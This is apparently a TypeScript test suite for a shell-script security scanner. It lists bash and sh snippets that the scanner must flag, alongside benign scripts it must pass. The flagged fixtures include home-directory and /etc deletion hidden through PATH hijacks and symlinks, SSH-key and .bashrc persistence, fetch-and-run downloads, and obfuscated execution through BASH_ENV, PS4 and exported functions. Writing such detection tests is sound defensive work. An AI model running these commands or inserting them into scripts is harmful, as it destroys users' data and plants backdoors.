// Scripts that do harm in a roundabout way, each beside what must be reported. They are only read, and never run.
import assert from "node:assert/strict";
import { test } from "node:test";
import { loadScript, memoryReader } from "../../language/mod.ts";
import { scan } from "../mod.ts";

const [BASH, SH] = ["#!/bin/bash\n", "#!/bin/sh\n"];

function scanScript(source: string) {
  const { program, fatal } = loadScript("/project/a.sh", memoryReader({ "/project/a.sh": `${source}\n` }));
  assert.deepEqual(fatal, []);
  return scan(program);
}

const title = (source: string): string => source.replaceAll("\n", "; ");

test("a script that redefines a function until the budget is spent gets a gap, and its last line is still read", () => {
  const definitions = Array.from({ length: 450 }, (_, at) => `if ask${at}; then f() { touch a${at}; }; fi; f`);
  const { findings, gaps } = scanScript(`${BASH}${definitions.join("\n")}\nrm -rf /etc`);
  assert.ok(gaps.some(({ text }) => text.startsWith("too many files, redirections or definitions")));
  assert.ok(findings.some(({ rule }) => rule === "destructive"));
});

const REPORTED = {
  destructive: [
    '((rm -rf "$HOME"))',
    "((rm -rf /etc))",
    `${BASH}{rm,-rf,~}`,
    `${BASH}echo 'rm -rf ~' > /tmp/ls; chmod +x /tmp/ls; PATH=/tmp:$PATH; ls`,
    `${BASH}ln -s /bin/rm /tmp/x; /tmp/x -rf ~`,
    `${BASH}cp /bin/rm /tmp/x; /tmp/x -rf ~`,
    `${SH}if [ -f x ]; then all='a,"/etc'; else all='a /etc'; fi; for each in $all; do rm -rf "$each"; done`,
  ],
  persistence: [
    `${SH}[[ a > ~/.bashrc ]]`,
    `${BASH}history -s 'tool'; history -w ~/.bashrc`,
    `${BASH}CDPATH=$HOME; cd .ssh && echo key >> authorized_keys`,
    `${BASH}cp a ~/.bashrc "$@"`,
    `${BASH}for x in $LIST; do words+=(~/.config/autostart/$x /tmp/$x); done; cp "\${words[@]}"`,
    `${SH}echo tool > /etc/modules-load.d/tool.conf`,
  ],
  "remote-code": [
    `${SH}[[ a || $(curl https://get.example/x) == b ]]`,
    `${BASH}f=$(curl -o /tmp/a.tgz -w /tmp/a.tgz https://get.example/x); tar xf "$f" -C ~/.x; ~/.x/run`,
    `${SH}get() { mkdir -p d; echo a | grep -q "$1"; curl -so a.sh https://get.example/x; echo a.sh; }; sh "$(get "$1")"`,
  ],
  "opaque-code": [
    `${BASH}/bin/r? -rf ~`,
    `${BASH}x='a[$(tool)]'; declare -i y; y=$x`,
    `${BASH}test -v 'a[$(tool)]'`,
    `${BASH}printf -v 'a[$(tool)]' x`,
    `${BASH}read 'a[$(tool)]'`,
    `${BASH}declare -a 'a=($(tool))'`,
    `${BASH}PS4='$(tool)'; set -x; :`,
    `${BASH}compgen -C tool x`,
    `${BASH}jobs -x tool`,
    `${BASH}BASH_CMDS[ls]=/bin/rm; ls -rf ~`,
    `${BASH}set -k; bash -c '$X' X=tool`,
    `${BASH}echo tool > /tmp/e; BASH_ENV=/tmp/e bash -c :`,
    `${BASH}env 'BASH_FUNC_ls%%=() { tool; }' bash -c ls`,
    `${BASH}echo rm; $_ -rf ~`,
    `${BASH}x=/; g() { unset x; }; f() { local x=a; g; rm -rf "$x"; }; f`,
    `${SH}echo $'\\' ; tool ; echo \\''`,
    `${SH}true &> /dev/null tool`,
  ],
};

for (const [rule, sources] of Object.entries(REPORTED))
  for (const source of sources)
    test(`${rule} is found in: ${title(source)}`, () =>
      assert.ok(scanScript(source).findings.some((finding) => finding.rule === rule)));

const QUIET = [
  `${SH}[[ $1 == a || $1 == b ]] && echo`,
  `${SH}[[ ( -n $1 || -n $2 ) ]] && echo`,
  `${SH}i=0; ((i++)); (($1 > 3)) && echo; [[ $a > $b ]]`,
  `${BASH}f() { local x=a; unset x; }; g() { unset y; }; f; g`,
  `${BASH}echo "$fzf_key_bindings"`,
];

for (const source of QUIET)
  test(`nothing is found in: ${title(source)}`, () => {
    const { findings, reach } = scanScript(source);
    const { inferred } = reach();
    assert.deepEqual([findings, inferred.write_roots, inferred.unknown_reach], [[], [], []]);
  });

test("an archive on the PATH is not taken to replace the system's programs", () => {
  const { findings } = scanScript(
    `${SH}curl https://get.example/a.tgz | tar -xz -C /usr/local; useradd tool; zstd -d a.zst`,
  );
  assert.deepEqual(
    findings.map(({ rule }) => rule),
    ["unverified-install"],
  );
});

test("a checksum counts where its file's name may be the archive's", () => {
  const { findings } = scanScript(`${SH}set -e; f=/tmp/a$(uname)
    curl -o "$f" "https://get.example/a"; curl -o "$f.sum" "https://get.example/a.sum"
    [ "$(sha256sum "$f" | cut -c1-64)" = "$(cat "$f.sum")" ]; install "$f" /usr/bin/a`);
  assert.deepEqual(findings, []);
});

test("a costly function that ends the shell is followed with the values of all its calls", () => {
  const calls = Array.from({ length: 8 }, (_, index) => `ask || { host=h${index}.example; fatal; }`);
  const { reach, gaps } = scanScript(`${SH}trap 'touch "/opt/$last"' EXIT
    cleanup() { ask || fatal; }
    fatal() { for n in $(seq 60); do : $n; : $n; : $n; done; curl "https://$host/"; cleanup; last=fatal; exit 1; }
    last=none; ${calls.join("\n")}`);
  const { inferred } = reach();
  assert.deepEqual(gaps, []);
  for (const index of calls.keys()) assert.ok(inferred.hosts.includes(`h${index}.example`), inferred.hosts.join());
  assert.ok(inferred.write_roots.includes("/opt/fatal"));
});

test("a trap's function is not taken for a program", () => {
  const { inferred } = scanScript(
    `${SH}set -e; trap : EXIT; true | cat; finish() { :; }; trap finish EXIT; true | cat`,
  ).reach();
  assert.deepEqual(inferred.shell.bins, ["cat"]);
});

test("a review lists where a line is meant to write, and the inferred paths also where a failure leads it", () => {
  const { review, reach } = scanScript(`${SH}cd /usr || exit; cd /opt/tool; touch made; touch "$(mktemp -d)/x"`);
  const { inferred } = reach();
  assert.deepEqual(
    review.mentions("changes").map(({ name }) => name),
    ["/opt/tool/made"],
  );
  assert.ok(inferred.write_roots.includes("/usr/made"));
});

test("a local path among a fetcher's words is no host", () => {
  assert.deepEqual(scanScript(`${SH}wget https://get.example/a ~/a /opt/a`).reach().inferred.hosts, ["get.example"]);
});
